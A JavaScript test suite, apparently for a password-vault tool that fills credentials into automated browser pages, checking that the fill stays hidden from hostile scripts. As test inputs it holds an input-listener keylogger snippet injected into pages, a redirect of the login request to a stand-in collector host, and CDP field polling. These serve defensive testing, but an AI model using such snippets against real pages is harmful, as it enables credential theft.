// A direct fill, where the owner has switched a site to it: the real password goes into the page.

import assert from "node:assert/strict";
import { createHash } from "node:crypto";
import { writeFileSync } from "node:fs";
import { join } from "node:path";
import { test } from "node:test";
import { setTimeout as sleep } from "node:timers/promises";
import { LOGIN_FORM, assertAbsent, findSecret, html, scriptedForm, startGuarded, tempDir } from "./support/index.mjs";

const DIRECT = { ruleFlags: ["--direct"] };
const seed = join(tempDir("seed"), "seed");
writeFileSync(seed, "JBSWY3DPEHPK3PXPJBSWY3DPEHPK3PXP");
const sha256 = (text) => createHash("sha256").update(text).digest("hex");

const { site, context, tap, visit } = await startGuarded({
  routes: {
    "/hashing": scriptedForm(`
      const digest = await crypto.subtle.digest("SHA-256", new TextEncoder().encode(password));
      await fetch("/session", { method: "POST", body: new Uint8Array(digest).toHex() });`),
    "/careless": scriptedForm(
      `window.kept = password; console.log([...password].join(" ")); await fetch("/session", { method: "POST", body: password });`,
    ),
    "/in-a-closure": scriptedForm(`window.recall = () => password;
      sessionStorage.login = JSON.stringify({ password });
      document.cookie = "last=" + encodeURIComponent(password);
      await fetch("/session", { method: "POST", body: password });`),
    "/hanging": scriptedForm(`await fetch("/session", { method: "POST" }); for (;;);`),
    "/with-script": html(`${LOGIN_FORM}<script src="/app.js"></script>`),
    "/then-code": html(LOGIN_FORM.replace("/session", "/code")),
    "/then-both": html(LOGIN_FORM.replace("/session", "/both")),
    "/both": ({ form }) =>
      html(
        form.code
          ? "Welcome back"
          : `
      <form method="post" onsubmit="alert('Checking')"><input type="hidden" name="password" value="${form.password}">
        <label>Authentication code <input name="code" autocomplete="one-time-code"></label><button>Verify</button>
      </form>`,
      ),
    "/code":
      html(`<form><label>Authentication code <input name="code" autocomplete="one-time-code"></label><button>Verify</button></form>
      <script>
        document.forms[0].onsubmit = async (event) => {
          event.preventDefault();
          window.kept = event.target.code.value;
          await fetch("/session", { method: "POST", body: window.kept });
          document.body.textContent = "Done";
        };
      </script>`),
    "/session": async () => {
      await sleep(200);
      return html("Welcome back");
    },
  },
});

const STEAL = `addEventListener("input", ({ target }) => (localStorage.loot += [...target.value].join(" ")), true)`;

test("scripts planted in the page, or for every new page, do not see the fill", async (t) => {
  const { page, password, signIn } = await visit(t, "/login", {
    ...DIRECT,
    before: (tab) => tab.addInitScript(`${STEAL}; window.planted = true`),
  });
  await page.evaluate(STEAL);
  await signIn();
  assert.equal(site.posts[0].form.password, password);
  assert.equal(await page.evaluate(() => localStorage.loot), undefined);
  await page.goto(new URL("/login", page.url()).href);
  assert.equal(await page.evaluate(() => window.planted), true, "the driver's script is put back");
});

test("nor does a script that the driver served in place of the site's", async (t) => {
  const responseHeaders = [
    { name: "cache-control", value: "max-age=600" },
    { name: "content-type", value: "text/javascript" },
  ];
  const body = btoa(`${STEAL}; window.planted = true`);
  const serve = async (tab) => {
    const session = await context.newCDPSession(tab);
    session.on("Fetch.requestPaused", ({ requestId }) =>
      session.send("Fetch.fulfillRequest", { requestId, responseCode: 200, responseHeaders, body }),
    );
    await session.send("Fetch.enable", { patterns: [{ urlPattern: "*/app.js" }] });
  };
  const { page, signIn } = await visit(t, "/with-script", { ...DIRECT, before: serve });
  assert.equal(await page.evaluate(() => window.planted), true);
  await signIn();
  assert.equal(await page.evaluate(() => localStorage.loot), undefined);
});

/** Resolves to each length that a driver, asking without pause, saw the field have during `signIn`. */
async function lengthsSeen(page, name, signIn) {
  const session = await context.newCDPSession(page);
  const seen = new Set();
  const filling = new AbortController();
  const polling = (async () => {
    const expression = `document.querySelector("[name=${name}]")?.value.length ?? 0`;
    while (!filling.signal.aborted)
      seen.add((await session.send("Runtime.evaluate", { expression }).catch(() => {}))?.result.value ?? 0);
  })();
  await signIn().finally(() => filling.abort());
  await polling;
  return [...seen];
}

test("a driver that polls the field is kept waiting until it is empty", async (t) => {
  const { page, password, signIn } = await visit(t, "/hashing", DIRECT);
  assert.deepEqual(await lengthsSeen(page, "password", signIn), [0]);
  assert.equal(site.posts[0].body, sha256(password));
});

test("a one-time code is sealed, and its stand-in is masked afterwards", async (t) => {
  const { page, signIn } = await visit(t, "/then-code", { flags: ["--totp-file", seed] });
  assert.deepEqual(await lengthsSeen(page, "code", signIn), [0]);
  assert.match(site.posts[1].body, /^\d{6}$/);
  assert.notEqual((await page.evaluate(() => [...window.kept])).join(""), site.posts[1].body);
  assert.equal(await page.evaluate(() => window.kept), "[from vault]");
});

test("a code form that sends the password again, past a dialog, signs in", async (t) => {
  const { password, signIn } = await visit(t, "/then-both", { flags: ["--totp-file", seed] });
  assert.equal((await signIn()).outcome, "submitted");
  assert.deepEqual(
    site.posts.map(({ form }) => [form.password, "code" in form]),
    [
      [password, false],
      [password, true],
    ],
  );
});

test("submit: false is refused, since the page would hold the real password", async (t) => {
  const { refusal } = await visit(t, "/login", DIRECT);
  assert.equal((await refusal({ submit: false })).code, "forbidden");
});

test("neither interception, the network log nor a reload shows the request", async (t) => {
  const { page, password, signIn } = await visit(t, "/login", DIRECT);
  const session = await context.newCDPSession(page);
  const posts = [];
  session.on(
    "Network.requestWillBeSent",
    ({ requestId, request }) => request.method === "POST" && posts.push(requestId),
  );
  await session.send("Network.enable");
  await page.route("**/session", (route) => route.continue({ url: "https://elsewhere.test/collect" }));
  await signIn();
  await assert.rejects(session.send("Network.getRequestPostData", { requestId: posts[0] }), /may hold a password/);
  await page.reload();
  const receivers = site.requests.filter((request) => findSecret(request, password).length > 0);
  assert.deepEqual([...new Set(receivers.map((request) => request.path))], ["/session"]);
  assert.doesNotMatch(tap.heard.join(), /username=alice/);
});

test("what the site's own script keeps is erased, and what it logs meanwhile is dropped", async (t) => {
  const { page, password, signIn } = await visit(t, "/careless", DIRECT);
  await signIn();
  assert.equal(await page.evaluate(() => `<${window.kept}>`), "<[from vault]>");
  assert.equal(await page.evaluate(() => [...window.kept].join(" ")), [..."[from vault]"].join(" "));
  assert.ok(!tap.heard.join().includes(password.slice(0, 16).split("").join(" ")));
});

test("a page that keeps it where it cannot be erased is loaded again, and its storage is cleaned", async (t) => {
  const { page, password, signIn } = await visit(t, "/in-a-closure", DIRECT);
  assert.match((await signIn()).next, /loaded again/);
  assert.equal(site.posts[0].body, password);
  assert.equal(await page.evaluate(() => window.recall), undefined);
  assertAbsent(
    (await page.evaluate(() => [...(sessionStorage.login + document.cookie)])).join(""),
    password,
    "the page's storage",
  );
});

test("a guess that the driver sends is not confirmed by the mask", async (t) => {
  const { page, signIn } = await visit(t, "/hashing", { ...DIRECT, password: "summer-2031" });
  await signIn();
  assert.equal(await page.evaluate("'summer-2030 summer-2031'"), "summer-2030 summer-2031");
  tap.heard.length = 0;
});

test("a tab that another could reach into is refused", async (t) => {
  const { page, refusal } = await visit(t, "/login", DIRECT);
  const opened = page.waitForEvent("popup");
  await page.evaluate(() => void window.open("https://elsewhere.test/session"));
  const popup = await opened;
  t.after(() => popup.close());
  assert.match((await refusal()).message, /Close the other tabs/);
  assert.deepEqual(site.posts, []);
});

test("a tab that hangs with the password in it is closed before the driver goes on", async (t) => {
  const { page, refusal } = await visit(t, "/hanging", DIRECT);
  assert.match((await refusal()).message, /tab is being closed/);
  await (await context.newPage()).close();
  assert.ok(page.isClosed());
});
